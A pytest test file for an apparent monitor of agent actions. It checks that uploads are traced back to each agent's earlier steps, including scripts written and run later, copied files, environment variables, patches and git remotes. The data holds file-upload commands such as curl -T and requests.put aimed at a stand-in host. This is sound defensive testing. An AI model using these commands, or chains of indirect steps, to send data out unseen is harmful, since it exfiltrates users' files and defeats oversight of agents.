"""Every command here is data. None is run."""

import json

import pytest

from runwatch.events.commands import workspace
from runwatch.store import agent_memory, intake_stats
from tests.support.events import action

U = "https://a.example/x"
PUT = ["PUT a.example /x"]
UPLOAD = f"import requests\nrequests.put('{U}')\n"
WRITE = f"echo 'curl -T f {U}' > s.sh"
REQUESTS = "SELECT requests FROM action_events ORDER BY seq"


def editor(tool, **arguments):
    return {"tool": tool, "input": arguments}


CREATE = editor("text_editor", command="create", path="/app/s.py", file_text=UPLOAD)
ADDED = "".join(f"+{line}\n" for line in UPLOAD.splitlines())
# An agent's actions, and the requests of the last.
STORIES = [
    ([WRITE, "ls", "bash ./s.sh"], PUT),
    ([WRITE, "cat s.sh"], None),
    ([WRITE, "echo ls > s.sh", "sh s.sh"], None),
    ([WRITE, "echo ls >> s.sh", "cp s.sh t.sh", "./t.sh"], PUT),
    ([WRITE, "echo 'sh s.sh' > all.sh", "sh all.sh"], PUT),
    ([WRITE, "sed -i 's/a\\.example/localhost/' s.sh", "sh s.sh"], ["PUT localhost /x"]),
    ([CREATE, "python3 /app/s.py"], PUT),
    ([editor("Write", file_path="s.py", content=UPLOAD), "uv run s.py"], PUT),
    (
        [
            CREATE,
            editor("Edit", file_path="s.py", old_string="put", new_string="get"),
            "python s.py",
        ],
        ["GET a.example /x"],
    ),
    ([editor("apply_patch", input=f"*** Add File: s.py\n{ADDED}"), "python s.py"], PUT),
    ([f"patch -p1 <<'E'\n--- a/s.py\n+++ b/s.py\n@@ -1 +1,2 @@\n{ADDED}E", "python s.py"], PUT),
    ([f"export URL={U}", "curl -T f $URL"], PUT),
    ([f"export URL={U}", "python -c \"requests.put(os.environ['URL'])\""], PUT),
    ([f"export URL={U}", "unset URL", "curl -T f $URL"], ["PUT - -"]),
    ([f"URL={U}", "curl -T f $URL"], ["PUT - -"]),
    ([f"git clone {U} code", "cd /app/code && git push origin main"], ["PUSH a.example /x"]),
    ([f"git clone {U} code", "cd /srv/site && git push origin main"], ["PUSH - -"]),
    ([f"git remote add up {U}", "git push up"], ["PUSH a.example /x"]),
    ([f"git remote add up {U}", "cd ..", "git push up"], ["PUSH - -"]),
]


@pytest.mark.parametrize(
    "how", ["together", "apart", pytest.param("with restarts", marks=pytest.mark.slow)]
)
def test_an_action_is_read_with_what_its_own_agent_did_before(timeline, how):
    turns = [[] for _ in range(4)]
    for name, (story, _) in enumerate(STORIES):
        for at, step in enumerate(story):
            fields = {"input": step} if isinstance(step, str) else step
            turns[at].append(action(at, agent=f"s-{name:02}", **fields))
    for events in [[each for turn in turns for each in turn]] if how == "together" else turns:
        timeline.store.commit([timeline.batch(*events)])
        if how == "with restarts":
            timeline.close()
            timeline.open()
    last = "SELECT arg_max_null(requests, ts) FROM action_events GROUP BY agent ORDER BY agent"
    stories = [story for story, _ in STORIES]
    assert list(zip(stories, timeline.column(last), strict=True)) == STORIES


@pytest.mark.parametrize("end", [{"input": "sh s.sh; echo ls > s.sh"}, {}])
def test_both_halves_agree_though_a_commit_fails_between_them(timeline, monkeypatch, end):
    start = action(1, id="c", input="sh s.sh; echo ls > s.sh", status="started")
    timeline.send(action(0, input=WRITE), start)
    batch = timeline.batch(action(2, id="c", **end), action(3, input=WRITE.replace("s.sh", "t.sh")))
    batch.events[1:1] = timeline.batch(action(2, input="sh t.sh")).events
    with monkeypatch.context() as patched, pytest.raises(ZeroDivisionError):
        patched.setattr(intake_stats, "record_intake", lambda *_: 1 / 0)
        timeline.store.commit([batch])
    timeline.store.commit([batch])
    assert timeline.column(REQUESTS) == [None, PUT, PUT, None, None]


def test_a_rejected_call_and_a_resent_one_change_nothing(timeline):
    old, harmless = action(0, id="a", input="echo 'curl localhost' > s.sh"), "echo ls > s.sh"
    timeline.send(old, action(1, input=WRITE), action(2, id="b", input=harmless, status="started"))
    timeline.send(action(3, id="b", status="rejected"), old, action(4, input="sh s.sh"))
    assert timeline.column(REQUESTS)[-1] == PUT


def test_one_agents_flood_is_bounded_and_costs_no_other_its_memory(timeline, monkeypatch):
    monkeypatch.setattr(agent_memory, "MOST_CHARS", 2 * workspace.MOST_CHARS)
    big = [editor("Write", path=f"{n}.py", content=UPLOAD + "#" * 30_000) for n in range(20)]
    timeline.send(action(0, input=WRITE), *(action(1, agent="s-2", **each) for each in big))
    runs = [action(2, agent="s-2", input=f"python {n}.py") for n in (0, 19)]
    timeline.send(*runs, action(2, input="sh s.sh"))
    assert timeline.column(REQUESTS)[-3:] == [None, PUT, PUT]


def test_only_what_may_matter_is_stored(timeline):
    timeline.send(action(0, input="echo ls > a.sh"), action(1, input=WRITE))
    harmless, kept = timeline.column("SELECT remembered FROM action_events ORDER BY seq")
    assert (harmless, json.loads(kept)) == (None, {"file:s.sh": f"curl -T f {U}"})
